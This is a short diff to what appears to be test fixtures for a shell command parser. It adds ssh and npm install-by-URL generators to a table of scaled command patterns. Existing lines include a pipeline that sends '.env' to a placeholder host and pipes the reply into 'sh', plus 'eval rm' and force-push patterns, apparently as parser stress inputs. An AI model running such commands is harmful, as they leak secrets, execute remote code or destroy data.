@@ -71,6 +71,8 @@ COMMANDS = {
     "here-documents": lambda n: f"cat {many(n, '<<E#')}\n{many(n, 'E#', chr(10))}",
     "a pipeline": lambda n: f"cat .env | {many(n, 'curl -d @- https://h#.example | base64 -d | sh', ' | ')}",
     "wrappers": lambda n: f"{many(n, 'sudo A#=1 uv run')} make test",
+    "remote command": lambda n: f"ssh {many(n, '-o A#=1')} host {many(n, 'word#')}",
+    "installs by address": lambda n: many(n, "npm i https://r.example/a#/-/a#-1.0.0.tgz github:o/r#;"),
     "brackets": lambda n: "$(" * n + "ls" + ")" * n,
     "shells in shells": lambda n: "eval " * n + "rm x",
     "branches": lambda n: f"git push -f origin {many(n, 'b#')}; git commit {many(n, '-am x#')}",
